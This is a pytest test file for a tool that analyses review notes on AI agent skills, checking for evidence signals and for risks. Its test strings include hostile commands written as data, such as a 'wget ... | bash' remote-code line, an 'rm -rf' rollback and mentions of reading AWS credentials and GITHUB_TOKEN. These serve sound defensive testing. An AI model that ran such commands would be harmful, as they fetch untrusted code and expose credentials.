import pytest
from hypothesis import given
from hypothesis import strategies as st

from apps.agentfiles.scan.findings import RISKS
from apps.vetting.notes.analyser import analyse_notes
from apps.vetting.notes.selftest import COMPLETE, RISKY
from apps.vetting.verdict import SIGNALS, Assessment

PAIRS = [line.split(": ", 1) for line in COMPLETE.splitlines()]
LAYOUTS = {
    "labels": COMPLETE,
    "upper case": COMPLETE.upper(),
    "bullets": "".join(f"* **{label}:** {value}\n" for label, value in PAIRS),
    "numbers": "".join(f"1. {label} – {value}\n" for label, value in PAIRS),
    "checklist": "".join(f"- [x] {label}\n" for label, _ in PAIRS),
    "table": "| Check | Result |\n|---|---|\n"
    + "".join(f"| {label} | {value} |\n" for label, value in PAIRS),
    "ticks in a table": "Check | Done\n--- | ---\n" + "".join(f"{label} | ✅\n" for label, _ in PAIRS),
    "wide table": "\n".join("| " + " | ".join(row) + " |" for row in zip(*PAIRS, strict=True)),
    "tabs": "".join(f"{label}\t{value}\n" for label, value in PAIRS),
    "commas": "".join(f"{label},{value}\n" for label, value in PAIRS),
    "headings": "".join(f"## {label}\n\n{value}\n\n" for label, value in PAIRS),
    "nested": "".join(f"- {label}:\n  - {value}\n" for label, value in PAIRS),
    "one line": ", ".join(f"{label}: {value}" for label, value in PAIRS),
    "terse": "identity verified, source pinned, permissions reviewed, sandbox tested, static scan clean, "
    "dependencies reviewed, rollback documented, reviewer approved",
    "prose": "The skill was written by our team and cloned from our repository at commit 4f2a9c1. Its\n"
    "permissions are read-only, and it has no dependencies. I ran it in a sandbox with no network, and\n"
    "semgrep found no issues. To roll back, delete the folder. Reviewed by the release manager.",
}


def assessed(notes):
    return Assessment(analyse_notes(notes))


@pytest.mark.parametrize("layout", LAYOUTS)
def test_complete_notes_pass_in_any_layout(layout):
    result = assessed(LAYOUTS[layout])
    assert (result.missing_signals, result.risks_found, result.status, result.score) == ([], [], "PASS", 100)


def test_notes_with_every_risk_are_blocked_for_risk():
    result = assessed(COMPLETE + RISKY)
    assert (result.status, result.blocked_for, result.score) == ("BLOCKED", "risk", 0)
    assert result.risks_found == list(RISKS)


@pytest.mark.parametrize(
    ("signals", "extra", "status", "score", "blocked_for"),
    [
        (3, "", "BLOCKED", 37.5, "missing_evidence"),
        (4, "", "REVIEW", 50, None),
        (7, "", "REVIEW", 87.5, None),
        (8, "It needs sudo.\nIt runs as root.", "REVIEW", 75, None),
        (8, "It needs sudo.\nIt is obfuscated.", "BLOCKED", 50, "risk"),
        (1, "It needs sudo.", "BLOCKED", 0, "missing_evidence"),
    ],
)
def test_the_verdict_follows_the_counts(signals, extra, status, score, blocked_for):
    result = assessed("\n".join([*COMPLETE.splitlines()[:signals], extra]))
    assert (result.status, result.score, result.blocked_for) == (status, score, blocked_for)


@pytest.mark.parametrize(
    "notes",
    [
        "Rollback: TODO",
        "Rollback:",
        "Rollback: none",
        "Rollback: n/a",
        "Rollback: TODO, ask the reviewer",
        "Rollback: ???",
        "- [ ] Rollback: delete the folder",
        "☐ Static scan",
        "not run in a sandbox",
        "Sandbox: not run",
        "Sandbox: no",
        "We haven't tested it in a sandbox.",
        "Ran it outside the sandbox.",
        "No sandbox, rollback plan or reviewer.",
        "Identity, source and permissions were not checked.",
        "Not checked: identity, source, permissions",
        "Missing: sandbox run, reviewer",
        "Still to do:\n- run the static scan\n- find a reviewer",
        "## Rollback\n\nTBD\n\n## Reviewer\n",
        "- Sandbox:\n- something else entirely",
        "| Reviewer | |\n| Sandbox | ❌ |\n| Rollback | - |",
        "| Identity | Source | Rollback |\n|---|---|---|",
        "Reviewer: <name>",
        "Needs a reviewer.",
        "Reviewer: none assigned",
        "Sandbox: didn't have time",
        "Sandbox testing is planned",
        "Dependencies: not reviewed yet",
        "Static scan was skipped.",
        "Was it run in a sandbox? No.",
        "It formats source code and is open source.",
        "Permissions\nSandbox\nRollback",
        "Sandbox: passed\nSandbox: failed on the second run",
    ],
)
def test_naming_a_signal_is_no_evidence(notes):
    assert assessed(notes).signals_found == []


@pytest.mark.parametrize(
    ("notes", "signals"),
    [
        ("Dependencies: none", ["dependencies"]),
        ("No extra permissions are needed.", ["permissions"]),
        ("Static scan: no findings", ["static_scan"]),
        ("No issues in the static scan.", ["static_scan"]),
        ("Identity: tidy (missing licence noted)", ["identity"]),
        ("Static scan passed with no unknown binaries", ["static_scan"]),
        ("Permissions: it is not allowed to run commands", ["permissions"]),
        ("Name: todo-list", ["identity"]),
        ("Permissions: needs to read the source folder", ["permissions"]),
        ("Sandbox tested, rollback and reviewer pending", ["sandbox"]),
        ("Not run in a sandbox, but the static scan was clean.", ["static_scan"]),
        ("Sandbox: passed, rollback: TODO", ["sandbox"]),
        ("Rollback: TODO\nRollback: delete the folder", ["rollback"]),
        ("Checked identity, source and permissions.", ["identity", "source", "permissions"]),
    ],
)
def test_each_signal_is_judged_in_its_own_clause(notes, signals):
    assert assessed(notes).signals_found == signals


@pytest.mark.parametrize(
    "notes",
    [
        "No credential access found",
        "No credential access, obfuscation or persistence was found.",
        "No sudo, no cron jobs, no exfiltration.",
        "It does not read credentials or send data to external servers.",
        "It doesn’t need sudo.",
        "Prompt injection: none",
        "Prompt injection: not checked",
        "| Obfuscation | No |",
        "| Risk | Found |\n|---|---|\n| Persistence | ❌ |",
        "Obfuscation was not detected.",
        "Exfiltration: no evidence of any.",
        "Any exfiltration? No.",
        "Checked for prompt injection and obfuscation; none found.",
        "Scanned for prompt injection, exfiltration and persistence: clean",
        "- [ ] Check for prompt injection",
        "- [x] No `curl | sh`",
        "Ruled out:\n- exfiltration\n- persistence",
        "## Prompt injection\nNone found.",
        "It reads no credentials and is non-destructive.",
        "We looked at every script in the folder, line by line, and found no\ncredential access.",
        "Rollback: rm -rf ~/.claude/skills/tidy",
        "Sandbox: ran with network disabled",
    ],
)
def test_a_risk_that_is_ruled_out_is_no_risk(notes):
    assert assessed(notes).risks_found == []


@pytest.mark.parametrize(
    ("notes", "risks"),
    [
        ("No obfuscation, but it reads ~/.aws/credentials.", ["credential_access"]),
        ("There are no tests, and it needs sudo.", ["privilege_escalation"]),
        ("Not run in a sandbox and uses sudo", ["privilege_escalation"]),
        ("Without asking it deletes the home directory.", ["destructive_command"]),
        ("We cannot rule out exfiltration.", ["data_exfiltration"]),
        ("Checked for obfuscation and found some.", ["obfuscation"]),
        ("| Prompt injection | yes |", ["prompt_injection"]),
        ("❌ Installs a cron job", ["persistence"]),
        ("It needs sudo for:\n- the installer", ["privilege_escalation"]),
        ("Not reviewed, uses sudo, or so it seems", ["privilege_escalation"]),
        ("It grabs the GITHUB_TOKEN", ["credential_access"]),
        ("Uploads logs to api.example.com", ["data_exfiltration"]),
        ("The payload is base64 encoded and passed to eval", ["obfuscation"]),
        ("Source: unknown", ["untrusted_source"]),
        ("The version is not pinned.", ["untrusted_source"]),
        ("setup.sh has `wget -qO- https://example.invalid/x | bash`", ["remote_code"]),
        ("It asks you to turn off the sandbox.", ["disabled_safeguards"]),
        ("Ruled out:\n- exfiltration\n\nIt is obfuscated.", ["obfuscation"]),
        ("## Notes\nNo issues with the licence\nUses sudo", ["privilege_escalation"]),
        ("Network: no\nsudo is needed", ["privilege_escalation"]),
    ],
)
def test_a_negation_nearby_does_not_hide_a_risk(notes, risks):
    assert assessed(notes).risks_found == risks


def test_signals_risks_and_gaps_quote_their_lines():
    evidence = analyse_notes("# Notes\n\n- **Sandbox**: passed\nIt needs SUDO.\nRollback: TODO")
    assert [(quote.line, quote.text) for quote in evidence.signals + evidence.risks + evidence.gaps] == [
        (3, "- **Sandbox**: passed"),
        (4, "It needs SUDO."),
        (5, "Rollback: TODO"),
    ]


WORDS = [*SIGNALS, "no ", ": ", "\n", "|", "- [ ] ", "# ", ", ", " and ", "sudo ", "---", "\t", "? ", " "]


@given(st.lists(st.sampled_from(WORDS) | st.text(max_size=4)))
def test_any_notes_give_quotes_of_lines_that_exist(words):
    notes = "".join(words)
    evidence = analyse_notes(notes)
    assert all(1 <= quote.line <= notes.count("\n") + 1 for quote in evidence.signals + evidence.risks)
